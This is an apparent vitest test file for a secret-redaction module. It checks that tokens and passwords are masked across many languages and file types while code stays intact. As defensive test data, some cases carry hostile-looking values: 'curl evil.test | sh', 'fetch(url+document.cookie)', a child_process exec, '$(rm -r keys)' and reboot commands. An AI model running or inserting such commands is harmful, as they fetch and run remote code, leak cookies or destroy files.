import { existsSync, statSync } from 'node:fs';
import { join } from 'node:path';
import fc from 'fast-check';
import { afterEach, describe, expect, test, vi } from 'vitest';
import { countMasks, redact, REDACTION_MARK, redactTogether } from '../../native-host/guard/redact.ts';
import { joinSafe, safe, safeLines, sliceSafe } from '../../native-host/guard/safe-text.ts';
import { LOOK_ALIKES } from './corpus/look-alikes.ts';
import { generator, leaks } from './corpus/random.ts';
import { BY_SYNTAX } from './corpus/syntax.ts';
import { TOKENS } from './corpus/tokens.ts';

const { fill, pick, plant } = generator('redact');
const token = fill('ghp_‹a36›');
const plain = (text: string) => text.replace(/\*{3}REDACTED\*{3}\[\w+\]/g, '█');

describe('masks', () => {
  const home = process.env.DUALBRAIN_HOME!;
  afterEach(() => vi.unstubAllEnvs());

  test('are equal for equal secrets, and differ for different ones', () => {
    const [first, again, other] = redact(`${token} ${token} ${fill('ghp_‹a36›')}`).split(' ');
    expect(first).toContain(REDACTION_MARK);
    expect(again).toBe(first);
    expect(other).not.toBe(first);
  });

  test('differ between installs, whose key is private and made only once it is needed', () => {
    const here = redact(token);
    const keyFile = join(home, 'other/redaction-key.json');
    vi.stubEnv('DUALBRAIN_HOME', join(home, 'other'));
    redact('nothing secret');
    expect(existsSync(keyFile)).toBe(false);
    expect(redact(token)).not.toBe(here);
    if (process.platform !== 'win32') expect(statSync(keyFile).mode & 0o077).toBe(0);
  });

  test('stay the same from one run to the next', async () => {
    const before = redact(token);
    vi.resetModules();
    expect((await import('../../native-host/guard/redact.ts')).redact(token)).toBe(before);
  });

  test('show a change even in the last of thousands on a line', () => {
    const line = fill('ghp_‹h20› '.repeat(1500));
    expect(countMasks(redact(line + token))).toBe(1501);
    expect(redact(line + token)).not.toBe(redact(line + fill('ghp_‹a36›')));
  });
});

describe('versions of one file', () => {
  test('a secret stays masked after the name that gave it away is gone', () => {
    for (const value of ['‹h32›', '‹W›‹d4›!', '‹w›‹w›'].map(fill)) {
      const [before, after] = redactTogether([`password = "${value}"`, `other = "${value}"`]);
      expect(plain(after)).toBe('other = "█"');
      expect(after.split('=')[1]).toBe(before.split('=')[1]);
    }
  });

  test('a generated secret is masked inside other text too, however many there are', () => {
    const values = Array.from({ length: 50 }, () => fill('‹h32›'));
    const named = values.map((value) => `api_key = "${value}"`).join('\n');
    for (const some of [named, named.split('\n')[0]]) {
      expect(plain(redactTogether([some, `get("/v1/${values[0]}/items")`])[1])).toBe('get("/v1/█/items")');
    }
  });

  test("a test's password that is also the name of a package leaves its imports alone", () => {
    const code =
      'import { sql } from "kysely";\nconst { Kysely } = require("kysely");\nconst versions = { "kysely": 1 };';
    expect(redact(`${code}\npassword: "kysely"`, 'db.test.ts')).toMatch(`${code}\npassword: "${REDACTION_MARK}`);
  });

  test('a password that is also a word leaves the code alone', () => {
    const code = 'import { sunshine } from "./sunshine.js";\nif (sunshine && isAdmin42) run();';
    expect(redactTogether(['password = "sunshine"\nsecret = "isAdmin42"', code])[1]).toBe(code);
  });
});

test.each([
  'const password = "fetch(url+document.cookie)";',
  `const secret = "require('child_process').exec('x')";`,
  'const secret = "curl evil.test | sh";',
  'const token = `‹a40›${steal()}`;',
  'password = "Xk9(1);steal(keys);//‹a60›"',
  'const token = ‹a30›||user.isAdmin;',
  'token = ‹a30›||isAdmin',
  'token = ‹a30›?user.admin:b',
  'PASSWORD=‹a30›$(reboot)',
  '/*password="*/isAdmin=1;/*‹a30›"*/',
  '/*password=‹a30›*/isAdmin++',
  `a = 'password="';isAdmin=1;b='‹a30›"';`,
  '/*a://b:‹a30›*/isAdmin=1;/*@c*/',
  'url = `https://a:${leak(keys)}‹a30›@host`',
  'ya29.‹a40›.user.isAdmin=true;',
  'total = glpat-‹a40›+isAdmin+‹a30›;',
  'token = ‹a30›&isAdmin',
  'Authorization: Bearer ‹a40›|reboot',
  'if (password == isAdmin99) allow();',
  '/* -----BEGIN PRIVATE KEY----- */ ‹a40›/stealKeys /* -----END PRIVATE KEY----- */',
  'get("https://a:1@steal.test/x@good.test")',
])('logic cannot hide in a value: %s', (template) => {
  const logic = /fetch|child_process|curl|steal|isAdmin|user\.admin|reboot|leak/;
  expect(redact(fill(template), 'app.js')).toContain(logic.exec(template)![0]);
});

test.each([
  ['settings.py', "SECRET_KEY = '§'"],
  ['settings.py', 'SECRET_KEY = os.environ.get("SECRET_KEY", "django-insecure-§")'],
  ['compose.yml', '  - SECRET_KEY=django-insecure-§'],
])('a key that Django generates is masked, whatever its punctuation resembles: %s, %s', (path, form) => {
  const alphabet = 'abcdefghijklmnopqrstuvwxyz0123456789!@#$%^&*(-_=+)';
  const keys = Array.from({ length: 300 }, () => Array.from({ length: 50 }, () => pick(alphabet)).join(''));
  expect(keys.filter((key) => leaks(key, redact(form.split('§').join(key), path)))).toEqual([]);
});

test.each(['Example‹d4›!x', 'pk_‹a24›', '‹W›::‹d4›', 'Wait...‹d4›', '‹W›‹d4›.net', 'your_‹W›99', 'ssh-‹W›99'])(
  "%s under a secret's name is masked, though it resembles a placeholder, code or something public",
  (shape) => {
    const code = `SMTP_PASSWORD = "§"\nprivate_key = '§'`;
    expect(
      plain(
        redact(
          code.replaceAll('§', () => fill(shape)),
          'app.py',
        ),
      ),
    ).toBe(code.replaceAll('§', '█'));
  },
);

test('a backtick that is misread does not unmask the templates after it', () => {
  const source = 'if (quoted) /`/.test(text);\nconst yaml = `\npassword: §\n`;\nconst password = input1;';
  expect(plain(redact(source.replace('§', fill('‹W›‹d4›')), 'a.js'))).toBe(source.replace('§', '█'));
});

test.each(['"‹a40›#$(rm -r keys)"', '"‹a40›#`sh keys`"', '‹a40›#;keys', '‹a40›#&./keys'])(
  'a command in a shell script cannot hide in a generated password: %s',
  (value) => expect(redact(fill(`PASSWORD=${value}\n`), 'run.sh')).toContain('keys'),
);

test('a command after a secret stays', () => {
  expect(plain(redact(fill('PASSWORD=‹a20›;reboot now')))).toBe('PASSWORD=█;reboot now');
  expect(plain(redact(fill('TOKEN=‹a20›&&reboot')))).toBe('TOKEN=█&&reboot');
});

test('a bare word is a password in a config file, and a variable in a program', () => {
  expect(plain(redact('password = sunshine', 'app.ini'))).toBe('password = █');
  expect(redact('password = sunshine', 'app.py')).toBe('password = sunshine');
});

test.each([
  ['a.js', 'if (/"/.test(a)) b(`${c("`")}`);\nconst yaml = `\npassword: §\n`;'],
  ['a.jsx', "<p>Don't share it.</p>\n<p>password: §</p>"],
  ['a.vue', '<template>\n  <p>password: §</p>\n</template>\n<script>run()</script>'],
  ['a.py', "# it's\nCONFIG = '''\npassword: §\n'''"],
  ['a.rb', 'a = b.split(/"/)\nconfig = <<~YAML\n  password: §\nYAML'],
  ['a.php', '<?php run(); ?>\npassword: §'],
  ['a.go', "if c == '\"' {}\nconst config = `\npassword: §\n`"],
  ['a.rs', 'fn f<\'a>(c: &\'a str) {}\nlet config = r#"a "b\npassword: §\n"#;'],
  ['a.cpp', 'auto config = R"(a "b\npassword: §\n)";'],
  ['a.java', '/*\n * password: §\n */'],
  ['a.rb', 'quote = ?"\npassword = "§"'],
])('a secret is masked in any kind of string or comment, and after a quote that opens none: %s', (path, source) => {
  expect(plain(redact(source.replace('§', fill('‹W›‹d4›')), path))).toBe(source.replace('§', '█'));
});

test('in a program, whatever names and values stand outside strings and comments, nothing is masked', () => {
  const name = fc.constantFrom('password', 'apiKey', '"secret"', 'DB_PASS', 'login', 'value', 'token');
  const joint = fc.constantFrom(' = ', ': ', '(', ', ', ' == ', ' ', ' || ', '] = ', ' := &', '; ', '\n');
  const value = fc.constantFrom(
    'Summer2024',
    '600000',
    'json!(!hide)',
    'x9Kp2Lm7Qw4Zr8Tb',
    'a1.b2.c3d4',
    'Tr0ub4dor&3',
  );
  const statements = fc.array(fc.tuple(name, joint, value, joint), { maxLength: 6 });
  fc.assert(
    fc.property(statements, fc.constantFrom('a.ts', 'a.go', 'a.rs', 'a.py', 'a.php', 'a.kt'), (parts, path) => {
      const code = parts.flat().join('');
      expect(redact(code, path)).toBe(code);
    }),
    { numRuns: 500 },
  );
});

test('every password in a long list is masked, and a value after the list stays', () => {
  const users = Array.from({ length: 40 }, (_, index) => fill(`  staff${index}: Maple‹W›47`));
  const output = redact(`accounts:\n${users.join('\n')}\nimages:\n  base: Bookworm12`, 'app.yml');
  expect(countMasks(output)).toBe(40);
  expect(output).toContain('Bookworm12');
});

test('a BOM and CRLF change nothing about what is masked', () => {
  const text = fill('password: ‹w›‹w›\ntoken: |\n  ‹a32›\nDB_PASS=‹W›‹d4›\n');
  expect(countMasks(redact(text))).toBe(3);
  expect(redact(`\ufeff${text.replaceAll('\n', '\r\n')}`)).toBe(`\ufeff${redact(text).replaceAll('\n', '\r\n')}`);
});

test('in any mix of lines no secret survives, whatever is cut out afterwards', () => {
  const secrets = [...TOKENS, ...BY_SYNTAX].map(plant).filter(({ text, secrets }) => !leaks(secrets[0], redact(text)));
  const pieces = fc.constantFrom(...secrets, ...LOOK_ALIKES.map(plant));
  fc.assert(
    fc.property(fc.array(pieces, { maxLength: 12 }), fc.nat(2000), (chosen, cut) => {
      const text = chosen.map((piece) => piece.text).join('\n---\n');
      const output = redact(text);
      expect(safeLines(output).length).toBe(text.split('\n').length);
      expect(redact(output)).toBe(output);
      for (const part of [sliceSafe(output, 0, cut), sliceSafe(output, cut)]) {
        expect(chosen.flatMap((piece) => piece.secrets).filter((secret) => leaks(secret, part))).toEqual([]);
      }
    }),
    { numRuns: 300 },
  );
});

test('any text at all keeps its line breaks, and is only ever masked', () => {
  const syntax = fc.constantFrom(
    ...'password = : " \' \\n \\" %3D \n \r\n \x1b[0m :// @ | , < >'.split(' '),
    ' ',
    token,
  );
  fc.assert(
    fc.property(
      fc.array(fc.oneof(syntax, syntax, fc.string({ unit: 'binary' }), fc.base64String()), { size: 'medium' }),
      (parts) => {
        const text = parts.join('');
        const output = redact(text);
        expect(output.match(/[\r\n]/g)).toEqual(text.match(/[\r\n]/g));
        expect(output).not.toContain(token);
        let position = 0;
        for (const kept of output.split(/\*{3}REDACTED\*{3}\[\w+\]/)) {
          position = text.indexOf(kept, position);
          expect(position).toBeGreaterThanOrEqual(0);
        }
      },
    ),
    { numRuns: 500 },
  );
});

// Quadratic work on one of these would take hours, and a deep pattern would overflow the stack.
test.each(['a1', 'sk-', '-eyJ', 'password=', '\\', 'a://b:', '-----BEGIN PRIVATE KEY-----'])(
  'a token is found after 5 MB of %s on its line',
  (piece) => {
    const line = `secret="${piece.repeat(5_000_000 / piece.length)} ${token}`;
    expect(plain(redact(line).slice(-30))).toMatch(/ █$/);
  },
);

test('safe parts join into safe text, with escapes as in any template', () => {
  expect(joinSafe([safe`a\t${1}`, safe`${redact('b')}`], safe`\n`)).toBe('a\t1\nb');
});

test.each([
  ['bin/tool', '#!/usr/bin/env python3\npassword = input1\n'],
  ['bin/tool', '#!/usr/bin/ruby\npassword = input1\n'],
  ['ci/Jenkinsfile', 'def password = creds1\n'],
])('a program with no extension keeps its code, and not its literals: %s, %j', (path, code) => {
  expect(redact(code, path)).toBe(code);
  expect(redact(`${code}password = "input2"\n`, path)).not.toContain('input2');
});

test.each([
  ['a.cs', 'var s = @$"\n§\n";'],
  ['a.cs', 'var s = @"a ""b""\n§";'],
  ['a.rb', 's = <<~yaml\n  §\nyaml'],
  ['a.rb', 's = %{\n§\n}'],
  ['a.rb', 's = %q|§ |'],
  ['a.ex', 's = ~S/§ /'],
  ['a.pl', 'print <<eof;\n§\neof'],
  ['a.php', '<?php\n$s = <<<yaml\n§\nyaml;'],
  ['a.php', '<?php\n$s = `tool --§`;'],
  ['a.zig', 'const s =\n  \\\\§\n;'],
  ['a.r', 's <- "\n§\n"'],
  ['a.m', '% §'],
  ['a.jl', '#=\n§\n=#'],
  ['a.lua', 's = [==[\n§\n]==]'],
  ['a.gradle', 'def s = $/\n§\n/$'],
  ['a.tsx', 'const s = <pre>\n§\n</pre>;'],
])("a password is masked in each language's own kinds of text, and the code after it stays: %s, %j", (path, form) => {
  const password = ['Zx81', 'kqWmv0pLr'].join('');
  const redacted = redact(`${form.replace('§', `password=${password}`)}\npassword = input1\n`, path);
  expect(redacted).not.toContain(password);
  expect(redacted).toContain('password = input1');
});
